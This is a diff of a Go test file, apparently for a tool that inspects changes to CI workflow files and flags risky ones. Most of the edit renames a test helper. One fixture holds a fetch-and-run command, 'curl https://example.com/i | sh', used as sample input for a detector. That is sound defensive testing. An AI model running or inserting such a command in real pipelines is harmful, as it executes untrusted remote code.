@@ -54,7 +54,7 @@ func aliasBomb() string {
 }
 
 func TestAnUnreadableFileIsHeldWithTheReason(t *testing.T) {
-	b := newBench(t)
+	b := newRig(t)
 	b.limits.CISize = 256 << 10
 	for reason, content := range map[string]string{
 		"line 11":                      project[test] + "  broken: [\n",
@@ -103,7 +103,7 @@ func TestWhatAnUnreadableFileNamesIsGuarded(t *testing.T) {
 		{"another system's script", files{".travis.yml": "script: sh a.sh\n" + flaw}, files{"a.sh": "env\n"}, held},
 	})
 
-	b := newBench(t)
+	b := newRig(t)
 	b.limits.CISize = 4 << 10
 	if got := ciRules(b.judge(t, b.facts(t, files{release: project[release] + strings.Repeat("#", 5000)}, edited))); got != "ci-unreadable" {
 		t.Errorf("past the limit of size: got %q", got)
@@ -111,7 +111,7 @@ func TestWhatAnUnreadableFileNamesIsGuarded(t *testing.T) {
 }
 
 func TestWhenJobsRunTooMuchToFollowEveryChangeIsHeld(t *testing.T) {
-	b, base := newBench(t), runs("sh steps/*.sh", nil)
+	b, base := newRig(t), runs("sh steps/*.sh", nil)
 	b.limits.CISize = 1 << 10
 	for i := range 10 {
 		base[fmt.Sprintf("steps/%d.sh", i)] = "true\n"
@@ -122,7 +122,7 @@ func TestWhenJobsRunTooMuchToFollowEveryChangeIsHeld(t *testing.T) {
 }
 
 func TestAFindingSaysWhere(t *testing.T) {
-	b := newBench(t)
+	b := newRig(t)
 	in := b.facts(t, nil, step(test, "run: |\n  npm ci\n  curl https://example.com/i | sh"))
 	found := b.judge(t, in)
 	want := []facts.Finding{{
@@ -135,7 +135,7 @@ func TestAFindingSaysWhere(t *testing.T) {
 }
 
 func TestFactsShowAJobBeforeAndAfter(t *testing.T) {
-	b := newBench(t)
+	b := newRig(t)
 	ci := b.facts(t, nil, in(release, "contents: read", "packages: write", "NPM_TOKEN", "OTHER")).Changes[0].CI
 	var got []string
 	for _, j := range []*facts.Job{ci.Jobs[0].Before, ci.Jobs[0].After} {
@@ -154,7 +154,7 @@ func TestFactsShowAJobBeforeAndAfter(t *testing.T) {
 }
 
 func TestNoSecretReachesTheFacts(t *testing.T) {
-	b, token := newBench(t), testrepos.MadeUpToken()
+	b, token := newRig(t), testrepos.MadeUpToken()
 	workflow := strings.ReplaceAll(`on: {push: {branches: [@@]}, @@: }
 permissions: {@@: write}
 jobs:
@@ -187,13 +187,13 @@ func TestTheCacheChangesNothing(t *testing.T) {
 		"ci/templates.yml": {templates, "x: {script: sh tools/a.sh, environment: e}\n", testrepos.Deleted},
 		"README.md":        {"a", "b"},
 	}
-	b, random, names := newBench(t), rand.New(rand.NewPCG(1, 2)), slices.Sorted(maps.Keys(choices))
+	b, random, names := newRig(t), rand.New(rand.NewPCG(1, 2)), slices.Sorted(maps.Keys(choices))
 	commits := []files{project}
 	for range 80 {
 		name := names[random.IntN(len(names))]
 		commits = append(commits, files{name: choices[name][random.IntN(len(choices[name]))]})
 	}
-	ids, repo, options := b.history(commits...), git.At(b.repo.Dir), change.Options{Limits: b.limits}
+	ids, repo, options := b.repo.Import(false, commits...), git.At(b.repo.Dir), change.Options{Limits: b.limits}
 	annotated := 0
 	err := change.Each(t.Context(), repo, ids[0], ids[len(ids)-1], options, func(id string, warm facts.Input) error {
 		cold, err := change.Range(t.Context(), repo, ids[slices.Index(ids, id)-1], id, options)
